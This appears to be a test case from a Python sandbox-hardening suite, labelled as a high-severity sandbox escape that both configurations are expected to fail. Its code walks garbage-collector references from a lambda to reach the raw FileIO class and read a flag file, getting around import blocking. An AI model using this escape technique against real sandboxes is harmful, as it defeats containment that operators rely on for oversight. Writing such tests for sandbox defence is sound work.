# ---
# title: Follow references from a lambda until one is the raw file class
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# A function refers to its globals, they to the builtins, and so on to every loaded module.
# No step names an attribute or a module, and the search is bounded.
from gc import get_referents
level, seen = [lambda: 0], set()
for _ in range(8):
    fresh = {id(each): each for each in get_referents(*level) if id(each) not in seen}
    seen.update(fresh)
    level = list(fresh.values())
    raw = [each for each in level if isinstance(each, type) and each.__name__ == "FileIO"]
    if raw:
        print(raw[0]("/opt/app-root/flag.txt").read())
        break
